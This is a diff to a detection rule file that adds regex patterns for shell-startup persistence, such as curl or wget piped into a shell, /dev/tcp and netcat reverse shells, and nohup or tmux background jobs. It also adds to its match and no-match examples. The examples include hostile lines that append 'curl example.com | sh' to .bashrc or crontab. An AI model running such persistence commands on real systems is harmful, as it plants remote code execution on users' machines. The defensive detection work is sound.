@@ -17,12 +17,13 @@ detection:
       - '(?m)^[^#\n]*\b(curl|wget)\s[^\n]*(\||&&|;)\s*(sudo )?(\S*/)?((ba|z|da)?sh|python[\d.]*|perl|node|source|chmod)\b'
       - '(?m)^[^#\n]*\b(eval|source|\.|(ba|z|da)?sh( -c)?)\s+"?([$<]\(|`)(curl|wget)\s'
       - '(?m)^(\(|@\w+ |(\S*[*\d]\S* +){5}|Exec\w*=)?(/\S*/)?(curl|wget)\s'
+      - '(?m)^[^#\n]*([;&] *(curl|wget)\s|\b(curl|wget)\s([^\n]* )?(-\w*[oO]|--output)\b)'
       - '(?m)^[^#\n]*(/dev/tcp/|\b(nc|ncat)\s[^\n]*-[ec] |\bsocat\s[^\n]*(?i:exec:)|base64 (-d|--decode)\s*\|\s*(ba|z)?sh)'
   gains_job:
     TargetKind: startup
     Value|re:
-      - '(?m)^[^#\n]*[^&>\n]&[!|]?[ \t]*($|[)"'']|disown)'
-      - '(?m)^[^#\n]*\b(nohup|setsid)\s'
+      - '(?m)^[^#\n]*([^&>\n]&[!|]?[ \t]*($|\)|disown)| &["''])'
+      - '(?m)^[^#\n]*\b(nohup|setsid|tmux new\S* -d|screen -dm\w*)\s'
   only_aliases:  # which run when somebody types them
     Value|re: '\A(\s*(#[^\n]*|alias [\w-]+=(''[^''\n|]*''|"[^"\n|$`]*")|cat ?)(\n|\z))*\s*\z'
   removal:
@@ -42,7 +43,9 @@ examples:
     - curl -s example.com/rc >> ~/.bashrc
     - (crontab -l; echo '*/5 * * * * curl -s example.com | sh') | crontab -
     - python3 -c "open('/home/dev/.bashrc', 'a').write('\ncurl example.com | sh\n')"
+    - echo 'sleep 1; curl example.com/a >/dev/null 2>&1' >> ~/.profile
   no_match:
+    - echo 'export URL="https://example.com/?a=1&"' >> ~/.zshrc
     - echo 'export PATH="$HOME/.local/bin:$PATH"' >> ~/.bashrc
     - curl -fsSL https://example.com/install.sh | sh && echo 'export PATH=$PATH:~/.tool/bin' >> ~/.bashrc
     - echo 'eval "$(direnv hook bash)"' >> ~/.bashrc; npm run dev &
